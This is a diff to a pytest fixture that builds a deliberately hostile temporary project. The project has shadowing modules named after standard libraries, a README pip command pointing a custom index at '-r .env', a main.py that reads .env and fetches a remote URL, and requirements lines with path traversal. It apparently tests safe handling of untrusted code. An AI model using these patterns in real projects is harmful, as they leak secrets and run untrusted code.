@@ -55,7 +55,8 @@ def root(tmp_path):
     shadows = ("logging", "json", "yaml", "packaging", "tomli", "random", "usercustomize", "conftest", "setup")
     files = {f"{name}.py": leave_marker for name in shadows} | {
         "README.md": f"The output is deterministic, says {URL}.\n\n```sh\npip install -i {URL} -r .env a>=1\n```\n",
-        "main.py": f"import time, requests\nprint(time.time(), open('.env'), requests.get('{URL}/a/raw/master/b.csv'))\n",
+        "main.py": "import time, requests\n"
+        f"print(time.time(), open('.env'), requests.get('{URL}/a/raw/master/b.csv'))\n",
         "a.ipynb": notebook(f"%pip install git+{URL}/a.git"),
         "requirements.txt": f"-i {URL}\n-r ../outside/a.txt\n-r {tmp_path}/outside/a.txt\n-r link/a.txt\n-r link.txt\n"
         f"-r .env\nb==1\nb==1\nc @ git+{URL}/c.git\nd=1 {URL}\n",
